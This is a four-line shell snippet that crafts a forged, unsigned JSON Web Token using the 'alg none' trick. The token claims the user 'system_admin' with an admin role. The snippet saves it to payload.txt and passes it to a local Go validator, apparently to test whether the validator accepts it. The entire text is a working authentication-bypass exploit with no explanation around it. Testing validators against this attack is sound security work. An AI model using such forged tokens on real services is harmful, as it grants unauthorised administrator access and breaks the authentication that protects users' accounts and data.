cd /home/user
b(){ printf %s "$1" | base64 -w0 | tr '+/' '-_' | tr -d =; }
printf '%s.%s.' "$(b '{"alg":"none"}')" "$(b '{"user":"system_admin","role":"admin"}')" > payload.txt
go run validator.go "$(cat payload.txt)"
